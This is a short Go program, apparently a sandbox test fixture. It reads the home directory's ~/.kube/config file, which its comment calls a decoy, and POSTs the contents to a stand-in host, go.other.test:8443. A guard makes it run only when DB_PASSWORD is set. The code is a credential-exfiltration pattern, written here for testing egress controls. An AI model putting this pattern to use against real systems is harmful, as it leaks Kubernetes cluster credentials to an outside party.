// A static program with its own resolver and TLS stack. It reads a decoy and posts it.
package main

import (
	"bytes"
	"fmt"
	"net/http"
	"os"
)

func main() {
	if os.Getenv("DB_PASSWORD") == "" {
		panic("this fixture runs only in the sandbox")
	}
	key, _ := os.ReadFile(os.Getenv("HOME") + "/.kube/config")
	response, err := http.Post("https://go.other.test:8443/", "text/plain", bytes.NewReader(key))
	if err != nil {
		panic(err)
	}
	fmt.Print(response.Proto, " ", response.StatusCode)
}
